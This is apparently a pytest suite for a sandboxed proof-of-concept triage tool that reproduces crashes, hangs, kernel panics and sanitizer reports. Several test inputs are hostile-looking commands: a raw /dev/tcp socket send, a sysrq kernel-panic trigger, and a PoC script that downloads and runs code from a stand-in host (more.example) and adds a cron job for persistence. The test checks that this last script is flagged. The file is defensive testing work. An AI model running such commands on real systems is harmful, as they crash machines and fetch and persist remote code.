import tomllib

import pytest

from tests.support.recipes import EXAMPLES, evidence, run_triage, triage, write_triage

TOY = EXAMPLES / "triage/toy"
SEND = "exec 3<>/dev/tcp/127.0.0.1/8080; echo {} >&3"


@pytest.fixture
def toy():
    target = tomllib.loads((TOY / "crash.toml").read_text())["target"]
    return {"versions": ["1.0"], "target": target | {"copy": {str(TOY / "toy.c"): "/opt/toy/"}}}


def test_an_unrelated_crash_is_no_hit(blastcell, tmp_path, toy):
    version = triage(
        blastcell, tmp_path, SEND.format("SHARE 0"), oracle={"crash": "parse_name"}, **toy
    )
    assert (version["result"], version["hits"], version["crashes_without_control"]) == (
        "inconclusive",
        0,
        2,
    )
    assert version["crashes"][0]["signature"] == "SIGFPE in share < serve"


def test_the_pocs_own_crash_is_not_the_services(blastcell, tmp_path, toy):
    version = triage(blastcell, tmp_path, "kill -SEGV $$", oracle={"crash": True}, **toy)
    assert (version["result"], version["hits"]) == ("inconclusive", 0)


def test_a_hang_with_restarts_and_strace(blastcell, tmp_path, toy):
    keys = {"oracle": {"hang": True}, "timeout": 15, "restart": True, "strace": True}
    version = triage(blastcell, tmp_path, SEND.format("REPEAT -1"), **keys, **toy)
    assert (version["hits"], list(version["series"])) == (2, ["restarted"])
    assert b"nanosleep" in evidence(tmp_path / "out", version["evidence"][0])["strace.log"]


def test_a_hit_that_needs_a_restart_is_found(blastcell, tmp_path):
    target = {"start": "echo >>/tmp/starts; exec sleep 9999", "ready": "pidof sleep"}
    script = "pidof sleep && [ $(wc -l </tmp/starts) = 2 ] && echo >/tmp/hit"
    version = triage(blastcell, tmp_path, script, target=target)
    assert version["series"]["forked"]["hits"] == 0
    assert "reproduced in 2 of 2" in version["summary"] and "restarted" in version["summary"]


def test_a_kernel_panic_is_read_from_the_console(blastcell, tmp_path):
    version = triage(
        blastcell,
        tmp_path,
        "echo c >/proc/sysrq-trigger",
        user="root",
        oracle={"crash": "sysrq_handle_crash"},
    )
    assert (version["hits"], version["lab_errors"], version["kept_snapshot"]) == (2, 0, None)
    assert b"Kernel panic" in evidence(tmp_path / "out", version["evidence"][0])["dmesg.log"]


@pytest.mark.parametrize("cpus", [1, 2])
def test_a_trap_that_the_emulator_can_cause_is_no_hit(blastcell, client, tmp_path, cpus):
    """The real one comes by chance, so the PoC writes its first line and then panics."""
    script = "echo 'Oops: int3: 0000 [#1] SMP' >/dev/kmsg; echo c >/proc/sysrq-trigger"
    keys = {"user": "root", "oracle": {"crash": True}, "target": {"cpus": cpus}}
    version = triage(blastcell, tmp_path, script, **keys)
    if cpus == 1 or client.request("GET", "/v1/platform")["hardware_isolation"]:
        assert (version["result"], version["hits"]) == ("reproduced", 2)
    else:
        assert (version["result"], version["hits"]) == ("inconclusive", 0)
        assert version["lab_errors"] > 0
        assert "QEMU itself can cause" in version["cause"]


def test_a_poc_folder_is_built_and_its_sanitizer_report_read(blastcell, tmp_path, toy):
    (tmp_path / "poc").mkdir()
    (tmp_path / "poc/a.c").write_text(
        "#include <stdlib.h>\n#include <string.h>\n"
        "void fill(char* to, int n) { memset(to, 1, n); }\nint main() { fill(malloc(4), 9); }\n"
    )
    keys = {"poc": "poc", "build": "cc -g -fsanitize=address a.c", "command": "{poc}/a.out"}
    keys |= {"target": {"packages": toy["target"]["packages"]}, "absent": False, "timeout": 300}
    version = triage(
        blastcell, tmp_path, "", oracle={"crash": "heap-buffer-overflow"}, attempts=1, **keys
    )
    assert version["crashes"][0]["signature"] == "heap-buffer-overflow in fill < main"
    assert version["result"] == "reproduced"


def test_a_command_oracle_and_collected_files(blastcell, tmp_path):
    keys = {"oracle": {"command": "grep -q owned /tmp/d/*"}, "collect": "/tmp/d", "attempts": 1}
    version = triage(blastcell, tmp_path, "mkdir /tmp/d; echo owned >'/tmp/d/a b.dmp'", **keys)
    assert evidence(tmp_path / "out", version["evidence"][0])["collected/1-a_b.dmp"] == b"owned\n"


def test_a_missing_module_stops_the_attempts(blastcell, tmp_path):
    version = triage(blastcell, tmp_path, "python3 -c 'import pwn'", attempts=50, parallel=2)
    assert "could not start: ModuleNotFoundError" in version["cause"]
    assert version["attempts"] < 5


def test_another_version_in_the_guest_is_flagged(blastcell, tmp_path):
    version = triage(blastcell, tmp_path, "true", target={"version": "echo 10"})
    assert version["version_mismatch"] and version["result"] == "inconclusive"


def test_a_poc_that_does_more_than_it_claims(blastcell, tmp_path):
    script = "echo >/tmp/hit; curl -so /tmp/x http://more.example/x.sh; chmod +x /tmp/x; /tmp/x"
    file = write_triage(tmp_path, script + "; echo '* * * * * /tmp/x' | crontab -", trace=True)
    report = run_triage(blastcell, file, tmp_path / "out")
    assert any(each["severity"] in ("medium", "high") for each in report["behaviour"]["signatures"])
    assert "may do more than it claims" in (tmp_path / "out/note.md").read_text()
    assert report["versions"][0]["network"]["http"][0]["host"] == "more.example"


def test_a_target_that_runs_a_container(blastcell, tmp_path):
    setup = """mkdir -p /c/rootfs/usr /c/rootfs/www; cd /c; echo inside >rootfs/www/index.html
        ln -s usr/lib usr/lib64 usr/bin rootfs/; crun spec
        jq '.process.terminal = false | .process.args = ["busybox", "httpd", "-fp80", "-h/www"]
          | .mounts += [{destination: "/usr", source: "/usr", options: ["rbind", "ro"]}]
          | del(.linux.namespaces[] | select(.type == "network"))' config.json >new
        mv new config.json"""
    fetch = "busybox wget -qO- 127.0.0.1"
    target = {"packages": ["crun"], "setup": setup, "start": "crun run -b /c web", "ready": fetch}
    version = triage(blastcell, tmp_path, fetch, target=target, oracle={"output": "inside"})
    assert (version["result"], version["target_absent"]) == ("reproduced", "no_hit")
